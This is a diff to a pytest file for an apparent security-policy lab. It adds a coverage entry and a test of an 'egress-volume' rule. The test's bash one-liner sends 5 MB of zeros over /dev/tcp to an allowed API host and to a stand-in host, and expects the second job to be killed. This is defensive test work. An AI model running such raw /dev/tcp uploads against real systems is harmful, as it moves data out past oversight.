@@ -48,6 +48,7 @@ def run(lab):
 def test_none_is_left_out():
     tested = {"README": 1, "policy": 4, "guide": 2, "files": 2, "threat-model": 2, "journal": 1}
     tested.update(harness=1, behaviour=4, refuse=1)
+    tested["network"] = 1
     tested["packs"] = 1  # in test_packs.py
     assert {page: len(blocks) for page, blocks in EXAMPLES.items() if blocks} == tested
 
@@ -195,3 +196,15 @@ def test_behaviour_is_judged(lab, run, index, honest, offence):
     policy = example(lab, "behaviour", index)
     run(honest, policy).assert_survived()
     run(f"{offence}; sleep {LINGER}", policy).assert_killed(policy["rules"][0]["id"])
+
+
+@pytest.mark.slow
+def test_a_job_downloads_anything_and_uploads_only_to_its_api(lab):
+    lab.dnsmasq("--host-record=api.example.com,192.0.2.10", "--host-record=other.test,192.0.2.11")
+    lab.tcp("0.0.0.0", 443)
+    upload = 'head -c 5M /dev/zero > /dev/tcp/$0/443; sleep "$1"'
+    policy = example(lab, "network")
+    lab.run("bash", "-c", upload, "api.example.com", 0, policy=policy).assert_survived()
+    lab.run("bash", "-c", upload, "other.test", LINGER, policy=policy).assert_killed(
+        "egress-volume"
+    )
